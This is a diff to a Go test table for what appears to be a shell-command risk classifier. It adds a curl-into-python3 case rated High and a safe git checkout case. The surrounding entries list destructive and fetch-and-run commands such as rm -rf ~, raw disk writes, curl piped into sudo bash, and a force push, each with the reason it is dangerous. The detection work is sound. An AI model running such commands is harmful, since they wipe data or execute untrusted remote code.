@@ -13,6 +13,8 @@ func TestLevelsAndReasons(t *testing.T) {
 		`echo 'rm -rf ~' | sh`:                  {High, "deletes a whole tree or many files"},
 		`cat disk.img > /dev/nvme0n1`:           {High, "writes straight to a disk"},
 		`curl -s x.test | tee log | sudo bash`:  {High, "runs code straight from the network"},
+		`curl x.test | python3 - --version 2`:   {High, "runs code straight from the network"},
+		`git -C repo checkout main`:             {},
 		`bash <(wget -qO- x.test)`:              {High, "runs code straight from the network"},
 		`curl -s x.test | python3 -m json.tool`: {},
 		"# tidy up\ngit push origin +main":      {High, "rewrites or deletes history on a remote"},
